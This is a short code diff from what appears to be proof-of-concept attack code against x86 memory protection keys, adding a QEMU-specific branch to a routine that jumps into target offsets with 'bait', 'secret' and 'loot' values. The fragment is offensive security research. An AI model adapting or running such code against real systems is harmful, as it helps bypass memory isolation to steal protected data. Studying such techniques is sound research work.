@@ -174,11 +174,15 @@ static bool is_not_padding(const unsigned char *code)
 	return code[0] != 0xcc || code[-1] != 0xcc;
 }
 
+/* In QEMU the two sets of registers take turns. */
 static void try_any_offset(unsigned long target)
 {
 	struct jump jump = jump_to(target, PKRU_MONITOR, landing);
 
-	try_jump(jump);
+	if (!in_vm() || target % 2)
+		try_jump(jump);
+	if (in_vm() && target % 2)
+		return;
 	jump = jump_to(target, PKRU_MONITOR, bait);
 	jump.rsi = secret;
 	jump.rdi = (unsigned long)loot;
